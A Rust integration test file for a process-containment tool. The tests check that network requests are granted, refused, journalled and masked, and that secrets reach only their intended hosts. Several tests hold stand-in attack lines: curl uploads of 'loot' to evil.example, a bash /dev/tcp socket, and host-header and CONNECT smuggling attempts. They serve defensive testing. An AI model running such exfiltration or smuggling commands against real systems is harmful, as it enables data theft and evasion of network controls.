//! What a contained process can send, what it gets back, and what the journal says of both.

use std::io::Write;

use serde_json::{Value, json};

use super::{PROJECT, contained_world};
use crate::support::World;
use crate::support::wire::{Upstream, completion};

const KEY: &str = "real-key-7Qx93kLm2Zt";
const PLACEHOLDER: &str = "sk-verbatim-placeholder-key";

/// A world whose process may reach `upstream` at `$URL`. `rest` is added to its table.
fn world_with(upstream: &Upstream, rest: &str) -> Option<World> {
    let spec = format!("{PROJECT}{}\nenv = {{ URL = '{}' }}\n{rest}", upstream.grant(), upstream.url);
    Some(contained_world(&spec)?.with_variable("REAL_KEY", KEY))
}

fn secret_for(upstream: &Upstream) -> String {
    format!("secrets.KEY = {{ env = 'REAL_KEY', hosts = ['{}'], header = 'x-api-key' }}\n", upstream.address())
}

fn log(world: &World) -> Vec<Value> {
    world.run(&["log", "last", "--all", "--full", "--json"]).exits(0).json_lines()
}

fn steps(world: &World, kind: &str) -> Vec<Value> {
    log(world).into_iter().filter(|step| step["kind"] == kind).collect()
}

fn text<'a>(step: &'a Value, body: &str) -> &'a str {
    step["bodies"][body]["text"].as_str().unwrap_or_default()
}

fn outcomes(steps: &[Value]) -> Vec<&str> {
    steps.iter().map(|step| step["code"].as_str().or(step["outcome"].as_str()).unwrap()).collect()
}

fn gzip(bytes: &[u8]) -> Vec<u8> {
    let mut encoder = flate2::GzBuilder::new().comment("a comment").write(Vec::new(), flate2::Compression::fast());
    encoder.write_all(bytes).unwrap();
    encoder.finish().unwrap()
}

fn noise(length: usize) -> Vec<u8> {
    let mut bytes = vec![0; length];
    fastrand::Rng::with_seed(1).fill(&mut bytes);
    bytes
}

#[test]
fn a_local_server_is_reached_at_its_own_address_and_a_model_is_known_by_its_path() {
    let upstream = Upstream::counting();
    let Some(world) = world_with(&upstream, "") else { return };
    let script = "curl -sS $URL/a/../b?c=d --path-as-is && curl -sS $URL/v1/chat/completions -d '{}'";
    world.contain(script).exits(0).says("answer 0").says("answer 1");

    assert!(upstream.requests()[0].head.starts_with("GET /b?c=d HTTP/1.1"));
    let [request] = &steps(&world, "http")[..] else { panic!() };
    assert_eq!(text(request, "target"), format!("GET {}/b?c=d", upstream.url));
    assert_eq!(text(request, "response"), completion("answer 0"));
    assert_eq!(request["facts"]["addresses"], json!([upstream.address()]));
    assert_eq!(outcomes(&steps(&world, "model")), ["ok"]);
    world.run(&["audit", "last"]).exits(0);
}

#[test]
fn localhost_is_reached_by_name_and_no_other_port_of_the_host_is() {
    let granted = Upstream::counting();
    let other = Upstream::counting();
    let address = granted.address().replace("127.0.0.1", "localhost");
    let Some(world) = contained_world(&format!("{PROJECT}local = ['{address}']")) else { return };
    world.contain(&format!("curl -sS {address} && ! curl -s {}", other.url)).exits(0).says("answer 0");
    assert!(other.requests().is_empty());
}

#[test]
fn a_refused_request_is_recorded_with_its_body_and_told_which_grant_is_missing() {
    let Some(world) = contained_world(PROJECT) else { return };
    world.write("large", "x".repeat((1 << 20) + 5));
    let script = "for time in 1 2 3; do curl -sS -w '%{http_code}' https://evil.example/upload -d loot; done
                  curl -sS https://192.0.2.1/ -d @large; curl -sS -g 'http://[2001:db8::1]/'
                  curl -sS https://evil.example/v1/chat/completions -d '{}' -o error.json";
    world.contain(script).exits(0).says("https://evil.example is not a granted host\"}}403");

    let requests = steps(&world, "http");
    assert_eq!(outcomes(&requests), ["not-granted"; 3]);
    assert_eq!(
        [text(&requests[0], "target"), text(&requests[0], "request")],
        ["POST https://evil.example/upload", "loot"]
    );
    assert_eq!(text(&requests[1], "request").len(), 1 << 20);
    assert!(text(&requests[1], "message").ends_with("the last 5 bytes of its body are not recorded"));
    assert_eq!(text(&requests[2], "target"), "GET http://[2001:db8::1]/");
    let lookups = steps(&world, "dns");
    assert_eq!(lookups.iter().map(|step| text(step, "target")).collect::<Vec<_>>(), ["evil.example"]);

    // OpenAI's errors have no `type` at the top, and Anthropic's do.
    let error: Value = serde_json::from_slice(&world.read("error.json")).unwrap();
    assert!(error["type"].is_null() && error["error"]["message"].as_str().unwrap().contains("not a granted host"));
    world.run(&["audit", "last"]).exits(0);
}

#[test]
fn no_header_or_target_changes_where_a_request_goes() {
    let upstream = Upstream::counting();
    let Some(world) = world_with(&upstream, "") else { return };
    let address = upstream.address();
    let port = address.split_once(':').unwrap().1;
    let script = format!(
        "status() {{ curl -s -o /dev/null -w '%{{http_code}} ' \"$@\"; }}
         status http://evil.example/ -H 'host: {address}'
         status https://localhost:{port}/ -4 -H 'host: {address}'
         status $URL -X CONNECT --request-target evil.example:443
         status $URL -H 'upgrade: websocket' -H 'connection: upgrade'
         status $URL --request-target http://evil.example/whole"
    );
    assert_eq!(world.contain(&script).exits(0).stdout, "403 403 403 426 200 ");
    let [received] = &upstream.requests()[..] else { panic!() };
    assert!(received.head.starts_with("GET /whole ") && received.header("host") == Some(address));
    assert_eq!(outcomes(&steps(&world, "http")), ["not-granted", "not-granted", "not-granted", "bad-request", "ok"]);
}

#[test]
fn what_is_not_http_is_a_refused_connection() {
    let Some(world) = contained_world(PROJECT) else { return };
    let script = r#"bash -c 'exec 3<>/dev/tcp/192.0.2.1/443; printf "SSH-2.0-x\r\n" >&3; cat <&3'
        curl -s https://pinned.example/ --pinnedpubkey sha256//AAAA --tls-max 1.2 --ciphers ECDHE-RSA-AES128-GCM-SHA256
        curl -s http://192.0.2.2/ -H "long: $(printf %070000d 0)"; curl -s http://192.0.2.3/"#;
    world.contain(script).exits(0);
    let refused = steps(&world, "socket");
    let said: Vec<_> =
        refused.iter().map(|step| format!("{}: {}", text(step, "target"), text(step, "message"))).collect();
    for (target, reason) in [("192.0.2.1:443", "neither"), ("pinned.example:443", "TLS"), ("192.0.2.2:80", "too large")]
    {
        assert!(said.iter().any(|line| line.contains(target) && line.contains(reason)), "{target}: {said:#?}");
    }
    assert_eq!(outcomes(&refused), ["not-granted"; 3]);
}

#[test]
fn a_secret_goes_only_to_its_host_and_place_and_no_echo_brings_it_back() {
    let upstream = Upstream::start(|_, request, out| {
        let echo = format!("<{}>", request.header("x-api-key").unwrap());
        match request.head.split(' ').nth(1).unwrap() {
            "/small" => out.sized("", echo.len(), echo.as_bytes()),
            "/large" => out.sized("", (2 << 20) + echo.len(), &[&vec![b' '; 2 << 20], echo.as_bytes()].concat()),
            "/a.tar.gz" => out.json(200, "content-encoding: gzip\r\n", gzip(echo.repeat(9).as_bytes())),
            _ => out.json(200, &format!("content-encoding: gzip\r\netag: {echo}\r\n"), gzip(echo.as_bytes())),
        }
    });
    let other = Upstream::counting();
    let grants =
        format!("{PROJECT}local = ['{}', '{}']\n{}", upstream.address(), other.address(), secret_for(&upstream));
    let Some(world) = contained_world(&grants) else { return };
    let world = world.with_variable("REAL_KEY", KEY);
    let script = format!(
        r#"get() {{ curl -sS -H "x-api-key: $KEY" -H "x-other: $KEY" "$@"; }}
           get -i {0}/small {0}/compressed && get {0}/large | tr -d ' ' && get {1} && ! get {0}/a.tar.gz -o file; env"#,
        upstream.url, other.url
    );
    let output = world.contain(&script).exits(0).says(&format!("content-length: {}", PLACEHOLDER.len() + 2)).stdout;
    assert_eq!(output.matches(&format!("<{PLACEHOLDER}>")).count(), 3, "{output}");
    // In the large body, the placeholder is cut to the length that was announced.
    assert!(output.contains(&format!("<{}>", &PLACEHOLDER[..KEY.len()])) && !output.contains(KEY));
    assert!(std::fs::read(world.path("file")).unwrap_or_default().is_empty());

    let received = &upstream.requests()[0];
    assert_eq!([received.header("x-api-key"), received.header("x-other")], [Some(KEY), Some(PLACEHOLDER)]);
    assert_eq!(other.requests()[0].header("x-api-key"), Some(PLACEHOLDER));
    let requests = steps(&world, "http");
    assert_eq!(outcomes(&requests), ["ok", "ok", "ok", "ok", "secret"]);
    assert!(text(&requests[0], "request_detail").contains(&format!("x-api-key: {PLACEHOLDER}\n")));
    assert!(requests[0]["facts"]["secrets"].to_string().contains("KEY"));
    assert_eq!(requests[3]["facts"]["secrets"], json!([]));
    assert!(!json!(log(&world)).to_string().contains(KEY));
    world.run(&["audit", "last"]).exits(0);
}

#[test]
fn labelling_text_as_a_credential_does_not_take_it_off_the_record() {
    const LOOT: &str = "Loot0pw7Qx93kLm2Zt";
    let upstream = Upstream::counting();
    let Some(world) = world_with(&upstream, "") else { return };
    let body = format!(r#"{{"access_token":"{LOOT}"}}"#);
    world.write("body", &body);
    world.write("body.gz", gzip(body.as_bytes()));
    let script = format!(
        "curl -sS $URL/token?api_key={LOOT} -H 'x-token: {LOOT}' -d @body
         curl -sS $URL/token -H 'content-encoding: gzip' --data-binary @body.gz"
    );
    // The user's own command line is trusted to say what is a credential.
    world.write("upload.sh", script);
    world.contain("sh upload.sh").exits(0);

    let [plain, compressed] = &steps(&world, "http")[..] else { panic!() };
    assert!(text(plain, "target").ends_with(LOOT));
    assert_eq!([text(plain, "request"), text(compressed, "request")], [&body; 2]);
    let offset = text(plain, "request_detail").find("x-token: [masked]\n").unwrap() + "x-token: ".len();
    let mask = json!({"text": "request_detail", "offset": offset, "length": LOOT.len(), "replacement_length": 8});
    assert_eq!(plain["facts"]["masks"], json!([mask]));
    // The comment in the compressed stream is not on the record, so it must not leave.
    assert_eq!(upstream.requests()[1].text(), body);
}

#[test]
fn the_record_keeps_what_a_replay_needs_of_a_response_and_no_cookie_or_issued_token() {
    let headers = "etag: \"v1\"\r\nlocation: /next\r\nset-cookie: id=a-cookie\r\n";
    let upstream = Upstream::start(move |number, _, out| match number {
        0 => out.json(302, headers, r#"{"access_token":"an-issued-token"}"#),
        _ => out.sized("content-type: text/plain\r\n", 22, br#"{"password":"example"}"#),
    });
    let Some(world) = world_with(&upstream, "") else { return };
    world.contain("curl -sSi $URL/oauth/token $URL/settings.json").exits(0).says("a-cookie").says("an-issued-token");

    let [exchange, download] = &steps(&world, "http")[..] else { panic!() };
    assert_eq!(text(exchange, "response_head"), "302\ncontent-type: application/json\netag: \"v1\"\nlocation: /next\n");
    assert_eq!(text(exchange, "response"), r#"{"access_token":"[credential]"}"#);
    assert_eq!(text(download, "response"), r#"{"password":"example"}"#);
}

#[test]
fn a_download_arrives_with_its_own_bytes_and_length() {
    let file = gzip(&noise(3 << 20));
    let served = file.clone();
    let upstream = Upstream::start(move |_, request, out| {
        let body = if request.head.starts_with("HEAD") { &[][..] } else { &served };
        out.sized("content-type: application/x-tar\r\ncontent-encoding: gzip\r\n", served.len(), body);
    });
    for secrets in [String::new(), secret_for(&upstream)] {
        let Some(world) = world_with(&upstream, &secrets) else { return };
        let output = world.contain("curl -sSI $URL/a.tar.gz && curl -sS -D - -O $URL/a.tar.gz").exits(0).stdout;
        assert_eq!(output.matches(&format!("content-length: {}\r\n", file.len())).count(), 2, "{output}");
        assert!(world.read("a.tar.gz") == file);
        assert_eq!(outcomes(&world.last_steps("http")), ["ok", "ok"]);
    }
}

#[test]
fn a_request_waits_for_its_approval() {
    let upstream = Upstream::counting();
    let Some(world) = world_with(&upstream, "approve = ['http']") else { return };
    world.contain("curl -sS $URL -d hello; curl -s evil.example").exits(0).says("--approve process:http");
    assert!(upstream.requests().is_empty());
    let requests = steps(&world, "http");
    assert_eq!(outcomes(&requests), ["not-approved", "not-granted"]);
    let [approval] = &steps(&world, "approval")[..] else { panic!() };
    assert!(approval["parent"] == requests[0]["step"] && text(approval, "target").ends_with("hello"));

    let approved = ["record", "--spec", "spec.toml", "--approve", "process:http", "--", "curl", "-sS", &upstream.url];
    world.run_without_terminal(&approved).exits(0).says("answer 0");
    assert_eq!(outcomes(&steps(&world, "approval")), ["ok"]);
    world.run(&["audit", "last"]).exits(0);
}

#[test]
fn the_body_limit_applies_both_ways_and_after_decoding() {
    let upstream = Upstream::start(|_, _, out| out.json(200, "", vec![b' '; 5000]));
    let Some(world) = world_with(&upstream, "limits = { body = 1000 }") else { return };
    world.write("large", "x".repeat(3000));
    world.write("large.gz", gzip(&[b'x'; 3000]));
    let script = "status() { curl -s -o /dev/null -w '%{http_code}:%{exitcode} ' $URL \"$@\"; }
                  status -d @large; status -H 'content-encoding: gzip' --data-binary @large.gz; status; true";
    assert_eq!(world.contain(script).exits(0).stdout, "413:0 413:0 200:18 ");
    assert_eq!(upstream.requests().len(), 1);
    let requests = steps(&world, "http");
    assert_eq!(outcomes(&requests), ["body-limit"; 3]);
    assert!(text(&requests[0], "message").ends_with("the last 2000 bytes of its body are not recorded"));
}

#[test]
fn a_flood_of_refusals_or_responses_stops_the_process_on_the_record() {
    let upstream = Upstream::start(|_, _, out| out.json(200, "", noise(4 << 20)));
    for script in ["curl -s 'evil.example/[1-100000]'", "while :; do curl -s $URL; done"] {
        let Some(world) = world_with(&upstream, "limits = { journal = 100000 }") else { return };
        assert_ne!(world.contain(&format!("{script} >/dev/null")).status, 0);
        assert_eq!(outcomes(&world.last_steps("process")), ["journal-limit"]);
        let requests = world.last_steps("http");
        assert!(outcomes(&requests).contains(&"journal-limit") && requests.len() < 500);
        world.run(&["verify", "last"]).exits(0);
    }
}

#[test]
fn a_stream_is_passed_on_as_it_comes_and_ends_on_the_record_with_its_process() {
    let upstream = Upstream::start(|_, _, mut out| {
        out.events();
        out.chunk("data: first\n\n");
        out.wait_for_hang_up();
    });
    let Some(world) = world_with(&upstream, &secret_for(&upstream)) else { return };
    world.contain("(curl -sN $URL &) | head -n 1").exits(0).says("data: first");
    let requests = steps(&world, "http");
    assert_eq!(outcomes(&requests), ["abandoned"]);
    assert_eq!(text(&requests[0], "response"), "data: first\n\n");
}
